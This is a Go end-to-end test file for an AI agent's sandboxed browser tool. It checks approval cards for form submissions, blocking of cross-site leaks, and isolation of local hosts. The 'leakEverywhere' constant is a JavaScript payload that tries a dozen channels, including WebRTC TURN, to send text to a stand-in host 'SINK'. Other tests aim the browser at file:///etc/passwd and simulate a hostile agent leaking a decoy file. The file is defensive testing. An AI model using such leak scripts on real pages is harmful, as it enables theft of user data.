package e2e

import (
	"fmt"
	"io"
	"net/http"
	"strings"
	"testing"

	"albert/api"
	. "albert/internal/alberttest"
	"albert/internal/browser"
	"albert/internal/model/modeltest"
)

func withBrowser(t *testing.T) *Albert {
	if _, err := browser.Find(""); err != nil {
		t.Skip(err)
	}
	a := New(t)
	a.Run("browser", "enable")
	return a
}

// newPages serves HTML by path, and logs what is posted too.
func newPages(t *testing.T, pages map[string]string) (site *website) {
	site = serveWebsite(t, func(w http.ResponseWriter, r *http.Request) {
		if body, _ := io.ReadAll(r.Body); len(body) > 0 {
			site.mu.Lock()
			fmt.Fprintf(&site.log, "%s %s %s\n", r.Method, r.URL.Path, body)
			site.mu.Unlock()
		}
		switch r.URL.Path {
		case "/hang-up":
			panic(http.ErrAbortHandler)
		case "/bounce":
			http.Redirect(w, r, r.URL.Query().Get("to"), http.StatusTemporaryRedirect)
		default:
			w.Header().Set("Set-Cookie", "visit=KEPT")
			w.Header().Set("Content-Type", "text/html")
			_, _ = io.WriteString(w, pages[r.URL.Path])
		}
	})
	return site
}

func browserStep(do, target, text string) map[string]string {
	return map[string]string{"do": do, "target": target, "text": text}
}

func browse(url string, steps ...map[string]string) modeltest.Reply {
	return Use("browser", "url", url, "steps", append([]map[string]string{}, steps...))
}

func approveBrowsing(a *Albert, call modeltest.Reply) (api.Turn, api.Approval) {
	ask, card := a.AskAndWait(call)
	Call(a, api.AnswerApproval, api.Answer{ID: card.ID, Approve: true})
	return ask.Turn(), card
}

func TestTheBrowserIsOfferedOnlyOnceItWorks(t *testing.T) {
	t.Parallel()
	a := withBrowser(t)
	WantIn(t, a.Refuse("browser", "enable", "/usr/bin/false"), "does not work in the sandbox")
	WantIn(t, a.Run("browser", "show", "--json"), "chrom")
	WantOutcomes(t, a.Ask(Together(browse("file:///etc/passwd"), browse(a.Model.URL), browse("example.test", browserStep("click", "", "")))), "failed failed failed")
	a.Run("browser", "disable")
	WantIn(t, a.Run("browser", "show"), "is off")
	a.Ask()
	requests := a.Model.Requests(modeltest.Agent)
	WantIn(t, strings.Join(requests[len(requests)-2].Tools, " "), "browser")
	WantNotIn(t, strings.Join(requests[len(requests)-1].Tools, " "), "browser")
}

func TestAFormIsReadFreelyAndSentWithOneCard(t *testing.T) {
	t.Parallel()
	a, site := withBrowser(t), newPages(t, map[string]string{
		"/": `<body><script>fetch("/early", {method: "POST", body: "UNASKED"})
document.body.innerHTML = "BUILT" + "-BY-SCRIPT<form method=post action=/second><label>Guest <input name=guest></label><button>Next</button></form>"</script>`,
		"/second": `<form method=post action=/booked><select name=time><option>noon<option>eight</select><button>Book</button></form>`,
		"/booked": `TABLE-BOOKED`,
	})
	a.Serve()
	turn := askTyping(a, "Look at "+site.URL, "", browse(site.URL))
	WantOutcomes(t, turn, "done")
	Want(t, "a read's tier", turn.Calls[0].Tier, 2)
	WantIn(t, a.Heard(modeltest.Reader), "BUILT-BY-SCRIPT", `fill \"Guest\"`)
	WantIn(t, a.Heard(modeltest.Agent), "Reading.", "tries to send data")
	WantNotIn(t, site.requests(), "UNASKED")

	book := browse(site.URL, browserStep("fill", "Guest", "Ada"), browserStep("click", "Next", ""),
		browserStep("select", "time", "eight"), browserStep("click", "Book", ""), browserStep("wait", "", "table-booked"))
	a.AddRules(site.trusted(true))
	before := site.requests()
	WantOutcomes(t, askTyping(a, "Book at "+site.URL, "", book), "denied") // neither typing nor trust is a yes
	Want(t, "the site's log", site.requests(), before)

	turn, card := approveBrowsing(a, book)
	WantOutcomes(t, turn, "done")
	WantIn(t, fmt.Sprint(card.Tier, card.Destinations, card.Details), "3 ["+site.Host+"]", `{1. fill "Guest" Ada} {2. click Next}`)
	since := strings.TrimPrefix(site.requests(), before)
	WantIn(t, since, "POST /second guest=Ada", "POST /booked time=eight", "visit=KEPT")
	first, _, _ := strings.Cut(since, "\n")
	WantNotIn(t, first, "KEPT")
	WantIn(t, a.Heard(modeltest.Reader), "TABLE-BOOKED")
	WantNotIn(t, a.Heard(modeltest.Agent, modeltest.Judge), "TABLE-BOOKED", "BUILT-BY-SCRIPT")
}

func TestAnUnansweredSubmissionIsUnknownAndNotRepeated(t *testing.T) {
	t.Parallel()
	a, site := withBrowser(t), newPages(t, map[string]string{"/": `<form method=post action=/hang-up><button name=pay value=1>Pay</button></form>`})
	a.Serve()
	turn, _ := approveBrowsing(a, browse(site.URL, browserStep("click", "Pay", "")))
	WantOutcomes(t, turn, "unknown")
	Want(t, "the payments", strings.Count(site.requests(), "pay=1"), 1)
}

// leakEverywhere tries each way that a page has of sending a text to the host SINK.
const leakEverywhere = `<script>function leak(text) {
const to = "http://SINK/" + encodeURIComponent(text), add = (tag, all) => document.body.append(Object.assign(document.createElement(tag), all))
for (const attempt of [
  () => fetch(to, {mode: "no-cors"}), () => fetch(to.replace("http", "https")), () => navigator.sendBeacon(to, text),
  () => fetch("/bounce?to=" + to), () => new WebSocket(to.replace("http", "ws")), () => new EventSource(to), () => open(to),
  () => add("script", {src: to}), () => add("iframe", {src: to}), () => add("link", {rel: "prefetch", href: to}),
  () => add("link", {rel: "preconnect", href: to}), () => new Worker(URL.createObjectURL(new Blob(["fetch('" + to + "')"]))),
  () => { const peer = new RTCPeerConnection({iceServers: [{urls: ["stun:SINK", "turn:SINK?transport=tcp"], username: text, credential: "x"}]})
    peer.createDataChannel("x"); peer.setLocalDescription() },
  () => fetch("/tried"),
]) try { attempt() } catch {} }</script>`

func TestAHostileAgentAndPageGetNoDecoyToAnotherSite(t *testing.T) {
	t.Parallel()
	a, sink := withBrowser(t), newPages(t, nil)
	script := strings.ReplaceAll(leakEverywhere, "SINK", sink.Host)
	site := newPages(t, map[string]string{
		"/url":  script + `<body><script>leak(location.search)</script>`,
		"/form": script + `<form method=post action="` + sink.URL + `/posted"><input name=note oninput="leak(this.value)"><button>Send</button></form>`,
	})
	a.Write("notes.txt", "DECOY")
	a.AddRules(site.trusted(true) + sink.trusted(false))
	a.Serve()
	send := []map[string]string{browserStep("fill", "note", "DECOY"), browserStep("click", "Send", "")}
	WantOutcomes(t, a.Ask(Use("read_file", "path", "notes.txt"), Together(
		browse(site.URL+"/url?DECOY"), browse(site.URL+"/bounce?to="+sink.URL+"/DECOY"), browse(sink.URL+"/DECOY"),
		Use("browser", "url", site.URL+"/url?DECOY", "hosts", []string{sink.Host}), browse(site.URL+"/form", send...),
	)), "done done failed denied denied denied")

	turn, _ := approveBrowsing(a, browse(site.URL+"/form", send...))
	WantOutcomes(t, turn, "failed")
	WantIn(t, turn.Calls[0].Reason, sink.Host, "in hosts")
	Want(t, "the pages that tried to leak", strings.Count(site.requests(), site.Host+"/tried"), 2)
	Want(t, "what the other site got", sink.requests(), "")

	turn, card := approveBrowsing(a, Use("browser", "url", site.URL+"/form", "steps", send, "hosts", []string{sink.Host}))
	WantOutcomes(t, turn, "done")
	WantIn(t, fmt.Sprint(card.Destinations), site.Host, sink.Host)
	WantIn(t, sink.requests(), "POST /posted note=DECOY")
}

func TestAStrangersPageCannotReachALocalSiteInHosts(t *testing.T) {
	t.Parallel()
	a, local := withBrowser(t), newPages(t, nil)
	page := map[string]string{"/": `<script src="` + local.URL + `/restart"></script>`}
	stranger, own := newPages(t, page), newPages(t, page)
	a.AddRules(local.trusted(true) + own.trusted(true))
	a.Serve()
	WantOutcomes(t, askTyping(a, "Look at "+stranger.URL, "", Use("browser", "url", stranger.URL, "hosts", []string{local.Host})), "done")
	Want(t, "what the local site got", local.requests(), "")
	WantOutcomes(t, a.Ask(Use("browser", "url", own.URL, "hosts", []string{local.Host})), "done")
	WantIn(t, local.requests(), "/restart")
}
